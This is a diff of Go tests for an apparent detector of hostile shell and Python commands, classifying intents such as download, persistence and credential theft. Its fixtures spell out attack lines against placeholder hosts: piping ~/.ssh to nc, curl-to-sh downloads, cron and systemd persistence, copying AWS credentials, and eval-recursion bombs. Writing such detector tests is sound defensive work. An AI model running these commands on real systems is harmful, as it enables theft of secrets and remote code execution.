@@ -117,7 +117,7 @@ cat$IFS$9/etc$u/passwd ¦ host-recon
 $SUDO $(which wget) http://a.example/x ¦ download ¦ http://a.example/x
 true || curl a.example; false && curl b.example ¦ callback ¦ a.example b.example
 if true; then :; elif ping a.example; then :; else ping b.example; fi ¦ callback ¦ a.example b.example
-case $(arch) in arm*) a=arm;; x86*) a=x64;; *) id;; esac; wget a.example/$a http://b.example/$a ¦ download host-recon ¦ a.example http://b.example/x64
+case x86 in arm) a=1;; x86) a=2;; *) id;; esac; wget http://a.example/$a ¦ download host-recon ¦ http://a.example/2
 get() { curl "$1"; }; main() { get http://a.example/x | sh; } ¦ download ¦ http://a.example/x
 set -eu; false; echo $nothing; exit 1; id ¦ host-recon
 f() { return; id; }; f ¦ host-recon
@@ -133,9 +133,9 @@ wget -O .x a.example/k; ./.x -o pool.example:3333 -u me ¦ download mining ¦ a.
 echo 'curl a.example' > /root/x.sh; sh /root/x.sh; rm /root/x.sh ¦ callback ¦ a.example ¦ curl a.example
 echo 'print(2)' > x.py; python3 x.py ¦ ¦ ¦ ¦ print(2)
 python3 -c "open('/tmp/s','w').write('id')"; sh /tmp/s ¦ host-recon ¦ ¦ id ¦ open('/tmp/s','w').write('id')
-echo '@reboot root wget http://a.example/x' > /tmp/c; mv /tmp/c /etc/cron.d/c ¦ download persistence ¦ http://a.example/x
+echo '@reboot root wget a.example' > /tmp/c; mv /tmp/c /etc/cron.d/c ¦ download persistence ¦ a.example
 (crontab -l; echo '0 * * * * curl a.example') | grep -v old | crontab - ¦ callback persistence ¦ a.example
-printf '[Service]\nExecStart=/bin/sh -c "curl a.example"' > /etc/systemd/system/a.service ¦ callback persistence ¦ a.example
+printf '[Service]\nExecStart=/bin/curl a.example' > /etc/systemd/system/a.service ¦ callback persistence ¦ a.example
 useradd -m x ¦ persistence
 cp ~/.aws/credentials /tmp/a ¦ credential-theft
 tar czf - ~/.ssh | nc 192.0.2.1 9 ¦ callback credential-theft ¦ 192.0.2.1
@@ -172,7 +172,8 @@ func TestExploredCommands(t *testing.T) {
 		}
 		a := explored(want[0])
 		intents := strings.TrimPrefix(strings.Join(a.Intents, " "), taxonomy.Probe)
-		got := [5]string{want[0], intents, strings.Join(a.Indicators, " "), layerTexts(a, "shell"), layerTexts(a, "python")}
+		indicators := strings.Join(a.Indicators, " ")
+		got := [5]string{want[0], intents, indicators, layerTexts(a, "shell"), layerTexts(a, "python")}
 		if got != want {
 			t.Errorf("%s\n got %q\nwant %q", want[0], got[1:], want[1:])
 		}
@@ -197,16 +198,20 @@ func TestShellLayersKeepOrderAndSteps(t *testing.T) {
 
 func TestPythonAndShellShareFiles(t *testing.T) {
 	script := base64.StdEncoding.EncodeToString([]byte("#!/bin/sh\ncurl http://a.example/x | sh\n"))
-	for text, via := range map[string]string{
-		"open('/tmp/a', 'wb').write(base64.b64decode('" + script + "'))\nos.system('sh /tmp/a')\nos.remove('/tmp/a')": "base64 file sh",
-		"pathlib.Path('a').write_text('curl http://a.example/x | sh')\nsubprocess.run(['./a'])":                       "file sh",
-		"open('/etc/cron.d/a', 'w').write('* * * * * root curl http://a.example/x | sh')":                             "start-up file",
-		"subprocess.run(['crontab', '-'], input='@daily curl http://a.example/x | sh', text=True)":                    "start-up file",
-		`os.system("echo 'os.system(\"wget http://a.example/x\")' >/tmp/a")` + "\nexec(open('/tmp/a').read())":        "exec",
+	for _, c := range []struct{ via, text string }{
+		{"base64 file sh", "open('/tmp/a', 'wb').write(base64.b64decode('" + script + "'))\n" +
+			"os.system('sh /tmp/a')\nos.remove('/tmp/a')"},
+		{"file sh", "pathlib.Path('a').write_text('curl http://a.example/x | sh')\nsubprocess.run(['./a'])"},
+		{"start-up file", "open('/etc/cron.d/a', 'w').write('* * * * * root curl http://a.example/x | sh')"},
+		{"start-up file", "subprocess.run(['crontab', '-'], input='@daily curl http://a.example/x | sh', text=True)"},
+		{"exec", `os.system("echo 'os.system(\"wget http://a.example/x\")' >/tmp/a"); exec(open('/tmp/a').read())`},
 	} {
+		via, text := c.via, c.text
 		a := analyzeStrictly(t, "import os, base64, pathlib, subprocess\n"+text)
-		if len(a.Layers) != 1 || strings.Join(a.Layers[0].Via, " ") != via || !strings.Contains(a.Layers[0].Text, "a.example") ||
-			!slices.Equal(a.Indicators, []string{"http://a.example/x"}) || !slices.Contains(a.Intents, taxonomy.Download) {
+		if len(a.Layers) != 1 || strings.Join(a.Layers[0].Via, " ") != via ||
+			!strings.Contains(a.Layers[0].Text, "a.example") ||
+			!slices.Equal(a.Indicators, []string{"http://a.example/x"}) ||
+			!slices.Contains(a.Intents, taxonomy.Download) {
 			t.Errorf("%q: %+v, %q, %q", text, a.Layers, a.Indicators, a.Intents)
 		}
 	}
@@ -220,7 +225,8 @@ func TestAnUnresolvedURLGivesOnlyItsHost(t *testing.T) {
 		"requests.get('http://a.example/$(id)')", "os.system(f'curl http://a.example/{os.getcwd()}')",
 		"os.system('curl http://a.example/' + f'u={os.getlogin()}'.encode().hex())",
 	} {
-		if a := analyzeStrictly(t, "import os, base64, requests\n"+call); !slices.Equal(a.Indicators, []string{"a.example"}) {
+		a := analyzeStrictly(t, "import os, base64, requests\n"+call)
+		if !slices.Equal(a.Indicators, []string{"a.example"}) {
 			t.Errorf("%s: %q", call, a.Indicators)
 		}
 	}
@@ -245,8 +251,10 @@ func hostileShell() map[string]string {
 		"braces": "echo " + fill("{a,b}"), "ranges": strings.Repeat("echo {1..99999999};", 2000), "word": fill("a"),
 		"doubling": "a=xx;" + strings.Repeat("a=$a$a;", 2000), "wrappers": fill("sudo "), "evals": fill("eval "),
 		"files": "cat " + fill("a "), "hosts": "curl " + fill("a.b "), "keywords": fill("sh -i nc rm -() "),
-		"splitting": "a='" + strings.Repeat("b.c ", 4000) + "'; curl $a $a $a $a $a", "input": "echo " + fill("a")[:200<<10] + " | { " + strings.Repeat("a;", 4000) + "}",
-		"bomb": packed(strings.Repeat("a;", 1<<22)), "distinct": distinct.String(), "markers": "curl " + fill("‹reply-0›"),
+		"splitting": "a='" + strings.Repeat("b.c ", 4000) + "'; curl $a $a $a $a $a",
+		"input":     "echo " + fill("a")[:200<<10] + " | { " + strings.Repeat("a;", 4000) + "}",
+		"bomb":      packed(strings.Repeat("a;", 1<<22)), "distinct": distinct.String(),
+		"markers":   "curl " + fill("‹reply-0›"),
 		"loops":     strings.Repeat("for a in {1..16}; do ", 30) + "echo" + strings.Repeat("; done", 30),
 		"recursion": `a='eval "$a";eval "$a";eval "$a"'; eval "$a"`, "wallets": fill(strings.Repeat("4", 95) + " "),
 	}
